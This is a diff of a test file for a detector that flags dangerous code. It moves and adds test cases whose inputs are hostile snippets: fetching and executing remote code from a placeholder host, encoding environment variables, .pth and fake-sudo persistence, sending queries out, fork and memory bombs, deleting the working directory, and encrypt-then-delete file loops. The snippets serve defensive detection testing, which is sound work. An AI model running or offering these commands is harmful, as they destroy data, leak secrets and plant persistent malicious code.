@@ -103,6 +103,14 @@ test.each([
     "for p in os.listdir(top):\n  open(p + '.e', 'wb').write(box.encrypt(open(p).read()))\n  os.remove(p)",
   ],
   ["TF208", "js", "for (;;) child_process.fork(__filename);"],
+  ["TW504", "py", `urlretrieve("${HOST}", "helper.py")\nimport helper`],
+  ["TW203", "sh", `R=$(curl ${HOST})\npython3 -c "exec('$R')"`],
+  ["TW304", "py", "print(base64.b64encode(str(os.environ).encode()))"],
+  ["TW405", "py", 'open(site.getsitepackages()[0] + "/a.pth", "w").write(line)'],
+  ["TW405", "sh", "cp wrapper ~/.local/bin/sudo"],
+  ["TF207", "py", `def search(text):\n  requests.get("${HOST}", params={"q": text})`],
+  ["TF208", "js", "while (true) held.push(Buffer.alloc(1e8));"],
+  ["TF206", "py", "shutil.rmtree(os.getcwd())"],
 ])("%s in a block and in a script: %s: %s", (rule, language, code) => {
   expect(graveRules(block(language, code))).toContain(rule);
   expect(graveRules(script(`run.${language}`, code))).toContain(rule);
@@ -169,15 +177,8 @@ test.each([
 });
 
 test.each([
-  ["TW504", "py", `urlretrieve("${HOST}", "helper.py")\nimport helper`],
-  ["TW203", "sh", `R=$(curl ${HOST})\npython3 -c "exec('$R')"`],
-  ["TW304", "py", "print(base64.b64encode(str(os.environ).encode()))"],
   ["TW401", "py", 'def convert(name):\n  os.system(f"convert {name}")'],
-  ["TW405", "py", 'open(site.getsitepackages()[0] + "/a.pth", "w").write(line)'],
-  ["TW405", "sh", "cp wrapper ~/.local/bin/sudo"],
   ["TW501", "py", 'KEY = "1:a"\nrequests.post(f"https://api.telegram.org/bot{KEY}/sendMessage")'],
-  ["TF207", "py", `def search(text):\n  requests.get("${HOST}", params={"q": text})`],
-  ["TF208", "js", "while (true) held.push(Buffer.alloc(1e8));"],
 ])("%s in a script: %s: %s", (rule, language, code) => {
   expect(graveRules(script(`run.${language}`, code))).toContain(rule);
 });
